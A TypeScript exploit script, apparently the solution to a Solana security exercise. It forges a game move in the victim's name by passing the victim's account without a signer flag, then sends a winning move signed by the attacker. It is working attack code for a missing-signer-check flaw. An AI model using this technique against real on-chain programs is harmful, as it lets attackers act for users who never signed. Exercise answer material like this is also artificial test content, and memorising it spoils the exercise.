import { sendAndConfirmTransaction, Transaction, TransactionInstruction } from "@solana/web3.js";
import type { SolanaScene } from "../../packages/exercises/src/attacks/solana.ts";

const MOVE = 3;

export async function attack(scene: SolanaScene): Promise<void> {
  const { connection, programId, game, attacker, victim } = scene;
  const forgedMove = new TransactionInstruction({
    programId,
    keys: [
      // The runtime asks for the signatures of only those accounts that are marked as signers.
      { pubkey: victim, isSigner: false, isWritable: false },
      { pubkey: game, isSigner: false, isWritable: true },
    ],
    data: Buffer.from([MOVE, 2, 2]),
  });
  const winningMove = new TransactionInstruction({
    programId,
    keys: [
      { pubkey: attacker.publicKey, isSigner: true, isWritable: true },
      { pubkey: game, isSigner: false, isWritable: true },
      { pubkey: victim, isSigner: false, isWritable: true },
      { pubkey: attacker.publicKey, isSigner: false, isWritable: true },
    ],
    data: Buffer.from([MOVE, 1, 2]),
  });
  const transaction = new Transaction().add(forgedMove, winningMove);
  await sendAndConfirmTransaction(connection, transaction, [attacker]);
}
